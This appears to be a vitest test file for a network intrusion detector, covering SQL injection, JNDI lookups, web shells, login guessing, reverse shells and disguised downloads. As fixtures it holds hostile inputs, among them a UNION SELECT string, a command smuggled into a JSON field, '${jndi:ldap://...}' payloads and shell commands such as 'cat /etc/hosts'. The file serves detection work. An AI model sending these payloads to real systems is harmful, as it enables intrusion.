import { createHash } from 'node:crypto';
import { describe, expect, test } from 'vitest';
import { assembleFindings } from '@engine/detect/findings/assemble';
import { assess } from '@engine/detect/tasks';
import { buildScene } from '@engine/traffic/behaviours/scene';
import { readCapture, tcpSession, type Frame } from '../../support/captures';
import { between, sceneWith, times, type Happening } from '../../support/happenings';

const [PC, SERVER, STRANGER, OTHER] = ['10.0.0.5', '10.0.0.80', '203.0.113.9', '198.51.100.7'];
const IDS = ['injection', 'web-shell', 'web-probing', 'shell', 'callback', 'scripted', 'leak', 'download'];
const BROWSER = 'Mozilla/5.0 (Windows NT 10.0; Win64; x64) Gecko/20100101 Firefox/120.0';

const setOf = (scene) =>
  assembleFindings(scene, Object.fromEntries(IDS.map((id) => [id, assess({ id, scene })]))).set;
const linesOf = (scene) => setOf(scene).findings.map(({ severity, title }) => `${severity}: ${title}`);
const logged = (...happenings: (Happening | Happening[])[]) => linesOf(sceneWith(happenings.flat()));
const captured = async (...frames: Frame[][]) =>
  linesOf(buildScene(await readCapture(frames.flat()), ['10.0.0.0/8']));
const alarming = (lines: string[]) => lines.filter((line) => !line.startsWith('low'));

function get(
  src: string,
  dst: string,
  at: number,
  uri: string,
  facts: Record<string, unknown> = {},
): Happening {
  const happening = between(src, dst, at, 'http', { method: 'GET', uri, status: 200, ...facts }, 80);
  return { ...happening, flow: { ...happening.flow, name: String(facts.host ?? dst) } };
}
const call = (src: string, dst: string, at: number, dport: number, more = {}): Happening => ({
  at,
  flow: { src, dst, dport, ...more },
});
const post = (src: string, dst: string, time: number, path: string, body: string, answer = 'ok', head = '') =>
  tcpSession(
    { src, dst, dport: 80, sport: 40000 + Math.round(time), time },
    `POST ${path} HTTP/1.1\r\nHost: ${dst}\r\n${head}Content-Length: ${body.length}\r\n\r\n${body}`,
    `HTTP/1.1 200 OK\r\nContent-Length: ${answer.length}\r\n\r\n${answer}`,
  );

describe('injection', () => {
  const UNION = '/item?id=1%27+union+select+1,2--&token=hunter2';

  test('one request is high from inside, medium if a stranger is served, and low if refused', () => {
    expect(logged(get(PC, SERVER, 0, UNION))).toEqual([
      `high: ${PC} sent SQL injection to /item on ${SERVER}`,
    ]);
    expect(logged(get(STRANGER, SERVER, 0, UNION))).toEqual([expect.stringMatching(/^medium/)]);
    expect(logged(get(STRANGER, OTHER, 0, UNION, { host: 'shop.example' }))).toEqual([
      expect.stringMatching(/^medium/),
    ]);
    expect(logged(times(30, (at) => get(`203.0.113.${at + 1}`, SERVER, at, UNION, { status: 404 })))).toEqual(
      [`low: 30 hosts probed ${SERVER} with injected requests, and none was served`],
    );
  });

  test('only the injected field is quoted', () => {
    const words = JSON.stringify(setOf(sceneWith([get(PC, SERVER, 0, UNION)])).findings);
    expect(words).toContain("‹1' union select 1,2--›");
    expect(words).not.toContain('hunter2');
  });

  test('bodies and headers are read where there are packets', async () => {
    expect(await captured(post(PC, SERVER, 0, '/ping', '{"host":"a; uname -a"}'))).toEqual([
      expect.stringMatching(/^high.*shell command/),
    ]);
    expect(
      await captured(post(PC, SERVER, 0, '/', 'a=1', 'ok', 'X-Note: ${jndi:dns://a.example}\r\n')),
    ).toEqual([expect.stringMatching(/^high.*look-up/)]);
    expect(await captured(post(PC, SERVER, 0, '/query', 'q=select+a+from+b+where+1%3D1+and+2%3D2'))).toEqual(
      [],
    );
  });

  test('a front end that passes on a probe is no inside attacker', () => {
    const passedOn = get(PC, SERVER, 1, UNION, { status: 404 });
    expect(alarming(logged(call(STRANGER, PC, 0, 443), passedOn))).toEqual([]);
    expect(alarming(logged(passedOn))).toHaveLength(1);
  });

  test('shipped log records may quote commands', async () => {
    const records = times(30, (at) => ({ pid: at, line: 'true; cat /etc/hosts' }));
    expect(await captured(post(PC, SERVER, 0, '/logs', JSON.stringify(records)))).toEqual([]);
  });

  test('an advertiser’s URL and an application’s habit are quiet', () => {
    const advert = { host: 'ads.example', referrer: 'http://news.example/' };
    expect(logged(get(PC, STRANGER, 0, '/t?tag="><script>eval(a)</script>', advert))).toEqual([]);
    expect(
      alarming(logged(times(4, (at) => get(`10.0.1.${at + 1}`, SERVER, at, "/list?c=a='b'+and+1=1")))),
    ).toEqual([]);
  });

  test('each party that the server then calls is a finding, but not its database', () => {
    const lookUp = get(STRANGER, SERVER, 10, '/', { user_agent: `\${jndi:ldap://${OTHER}/a}` });
    const lines = logged(
      lookUp,
      call(SERVER, '10.0.0.81', 10.1, 5432),
      call(SERVER, OTHER, 11, 389),
      call(SERVER, '192.0.2.4', 13, 7001),
    );
    expect(lines.toSorted()).toEqual([
      `high: ${SERVER} called 192.0.2.4 on TCP port 7001 just after an injected request`,
      `high: ${SERVER} called ${OTHER} on TCP port 389 just after an injected request`,
      `high: ${STRANGER} sent look-up injection to / on ${SERVER}`,
    ]);
    expect(
      logged(call(SERVER, '192.0.2.4', 1, 7001), lookUp, call(SERVER, '192.0.2.4', 13, 7001)),
    ).toHaveLength(1);
  });
});

describe('web shells', () => {
  const MOMENTS = [0, 4, 15, 19, 47, 55];
  const cipher = (seed: number) => createHash('sha512').update(String(seed)).digest('base64');
  const dialogue = (moments: number[], body: (at: number) => string, head = '') =>
    moments.flatMap((time, at) =>
      post(PC, SERVER, time + 1, '/a/view.jsp', body(at), 'x'.repeat(40 << at), head),
    );

  test('commands in a script’s parameter, but not a sort order', () => {
    const use = (...values: string[]) =>
      logged(
        values.map((value, at) =>
          get(STRANGER, SERVER, 9 * at, `/x.php?q=${value}`, { response_bytes: 50 * at }),
        ),
      );
    expect(use('id', 'ls+-la', btoa('uname -a'))).toEqual([
      `high: ${STRANGER} uses /x.php on ${SERVER} like a web shell`,
    ]);
    expect(use('id', 'type', 'name')).toEqual([]);
  });

  test('encrypted posts at a human pace', async () => {
    expect(await captured(dialogue(MOMENTS, cipher))).toEqual([
      expect.stringMatching(/^(medium|high).*view\.jsp/),
    ]);
  });

  test('scripted posts in a weak cipher, from what claims to be a browser', async () => {
    const garbled = (seed: number) =>
      `key=${createHash('sha512').update(String(seed)).digest('latin1')}`.replace(/[\x80-\xff]/g, (byte) =>
        String.fromCharCode(byte.charCodeAt(0) & 31),
      );
    const browser = 'User-Agent: Mozilla/5.0 (X11; Linux x86_64; rv:120.0) Gecko/20100101 Firefox/120.0\r\n';
    expect(alarming(await captured(dialogue([0, 5, 10, 15, 20, 25], garbled, browser)))).toEqual([
      expect.stringContaining('view.jsp'),
    ]);
  });

  test('not on a timer, nor in JSON, nor from a page', async () => {
    expect(alarming(await captured(dialogue([0, 30, 60, 90, 120, 150], cipher)))).toEqual([]);
    expect(await captured(dialogue(MOMENTS, (at) => `{"page":${at},"of":"orders"}`))).toEqual([]);
    const page = post(PC, SERVER, 0, '/home', '');
    expect(await captured(page, dialogue(MOMENTS, cipher, `Referer: http://${SERVER}/home\r\n`))).toEqual([]);
  });

  test('a script that its client has just uploaded', () => {
    const upload = (mime: string) =>
      between(STRANGER, SERVER, 0, 'file', { protocol: 'http', name: 'a.php', mime, upload: true }, 80);
    const visit = get(STRANGER, SERVER, 20, '/uploads/a.php');
    expect(logged(upload('text/x-php'), visit)).toEqual([expect.stringMatching(/^high.*a\.php/)]);
    expect(logged(upload('text/plain'), visit)).toEqual([]);
  });

  test('a tunnel, but not polling alone', () => {
    const polls = times(40, (at) =>
      get(STRANGER, SERVER, at / 5, '/t.aspx', { response_bytes: (at % 5) * 90 }),
    );
    expect(logged(polls, call(SERVER, PC, 0.3, 3389))).toEqual([expect.stringMatching(/^medium.*tunnel/)]);
    expect(logged(polls)).toEqual([]);
  });
});

describe('probing', () => {
  const missing = (src: string, path: (at: number) => string) =>
    logged(times(200, (at) => get(src, SERVER, at / 9, path(at), { status: 404 })));

  test('many missing paths, but not missing map tiles', () => {
    expect(missing(PC, (at) => `/w${at}`)).toEqual([`medium: ${PC} tried 200 missing paths on ${SERVER}`]);
    expect(missing(STRANGER, (at) => `/w${at}`)).toEqual([expect.stringMatching(/^low/)]);
    expect(missing(PC, (at) => `/9/${at}.png`)).toEqual([]);
  });

  test('many passwords at a form, but not one password many times', async () => {
    const tries = (password: (at: number) => string) =>
      captured(times(30, (at) => post(PC, SERVER, at, '/in', `user=a&password=${password(at)}`)));
    expect(await tries((at) => `guess${at}`)).toEqual([
      `medium: ${PC} made 30 guesses at the login form /in on ${SERVER}`,
    ]);
    expect(await tries(() => 'same')).toEqual([]);
  });
});

describe('callbacks and shells', () => {
  test('a server calls its client back, but not for FTP or RPC', () => {
    const back = call(SERVER, PC, 2, 7001, { duration: 90 });
    expect(logged(call(PC, SERVER, 0, 445), back)).toEqual([
      `medium: ${SERVER} called its client ${PC} back on TCP port 7001`,
    ]);
    expect(logged(call(PC, SERVER, 0, 80), call(PC, SERVER, 1, 21), back)).toEqual([]);
    expect(logged(call(PC, SERVER, 0, 445), call(SERVER, PC, 1, 135), back)).toEqual([]);
  });

  const talk = (dport: number, ...turns: string[]) =>
    captured(tcpSession({ src: PC, dst: STRANGER, dport }, ...turns));

  test('a shell in either direction, on any port', async () => {
    expect(
      await talk(443, 'Microsoft Windows [Version 10.0.1]\r\n\r\nC:\\Users\\a>', 'whoami\n', 'pc\\a\r\n'),
    ).toEqual([`high: ${PC} gave ${STRANGER} a reverse shell on TCP port 443`]);
    expect(await talk(7001, 'id\n', 'uid=0(root) gid=0(root)\n')).toEqual([
      expect.stringMatching(/^high.*used a command shell/),
    ]);
  });

  test('not Telnet, nor a listing alone', async () => {
    expect(await talk(23, 'id\n', 'uid=0(root) gid=0(root)\n')).toEqual([]);
    expect(alarming(await talk(7001, '', '\r\nlogin: ', 'id\n', 'uid=0(root) gid=0(root)\n'))).toEqual([]);
    expect(await talk(7001, '', 'drwxr-xr-x 2 a a 4096 Jan 1 pub\r\n')).toEqual([]);
  });
});

describe('programs, scripts and data', () => {
  const browse = get(PC, OTHER, 0, '/', { host: 'www.mozilla.org', user_agent: BROWSER });

  test('a program under a picture’s name, but not a vendor’s, nor a page with a program’s name', () => {
    const fetch = (uri: string, true_type: string, host: string) =>
      logged(get(PC, STRANGER, 0, uri, { true_type, host }));
    expect(fetch('/a.jpg', 'program', 'pics.example')).toEqual([
      `high: ${PC} downloaded a program disguised as a .jpg file from pics.example`,
    ]);
    expect(alarming(fetch('/a.txt', 'program', 'download.microsoft.com'))).toEqual([]);
    expect(fetch('/search.exe', 'page', 'library.example')).toEqual([]);
  });

  test('a program that an FTP server sends in active mode', () => {
    const sent = (type: string) =>
      between(STRANGER, PC, 1, 'file', { protocol: 'ftp', name: 'a.gif', type, upload: true }, 50123);
    expect(logged(call(PC, STRANGER, 0, 21), sent('program'))).toEqual([
      expect.stringMatching(/^high.*disguised as a \.gif/),
    ]);
    expect(logged(call(PC, STRANGER, 0, 21), sent('image'))).toEqual([]);
  });

  test('PowerShell calls an obscure party, but not a vendor; curl is ordinary', () => {
    const ask = (host: string, user_agent: string) =>
      logged(get(PC, STRANGER, 0, '/hello', { host, user_agent }));
    const powerShell = 'Mozilla/5.0 (Windows NT 10.0) WindowsPowerShell/5.1';
    expect(ask('odd.example', powerShell)).toEqual([`medium: ${PC} called odd.example with PowerShell`]);
    expect(ask('go.microsoft.com', powerShell)).toEqual([]);
    expect(ask('odd.example', 'curl/8.0')).toEqual([]);
  });

  test('an archive posted to a bare address, but not from a page', async () => {
    const zip = `PK\x03\x04${'a'.repeat(300)}`;
    expect(await captured(post(PC, STRANGER, 0, '/in', zip))).toEqual([
      expect.stringMatching(/^(medium|high).*posted an archive/),
    ]);
    expect(
      await captured(post(PC, STRANGER, 0, '/in', zip, 'ok', `Referer: http://${STRANGER}/\r\n`)),
    ).toEqual([]);
  });

  const mail = (subject: string, recipients: string) =>
    between(
      PC,
      STRANGER,
      9,
      'mail',
      { greeting: 'frontdesk7', sender: 'a@example.org', recipients, subject },
      587,
    );

  test('mail that a desktop labels with its own name, but not a person’s mail or a device’s report', () => {
    expect(logged(browse, mail('Data of FRONTDESK7', 'a@example.org'))).toEqual([
      expect.stringMatching(/^high.*own machine’s name/),
    ]);
    expect(logged(browse, call(PC, STRANGER, 5, 993), mail('Lunch', 'b@example.org'))).toEqual([]);
    expect(alarming(logged(mail('Disk report of frontdesk7', 'a@example.org')))).toEqual([]);
  });

  test('a look-up of its own address makes a desktop’s FTP upload matter', () => {
    const upload = between(PC, STRANGER, 9, 'file', { protocol: 'ftp', name: 'a.html', upload: true }, 21);
    const lookUp = get(PC, '192.0.2.8', 5, '/', { host: 'checkip.example.org' });
    expect(alarming(logged(browse, upload))).toEqual([]);
    expect(alarming(logged(browse, lookUp))).toEqual([]);
    expect(alarming(logged(browse, lookUp, upload))).toEqual([
      expect.stringMatching(/uploaded 1 file by FTP/),
    ]);
  });
});
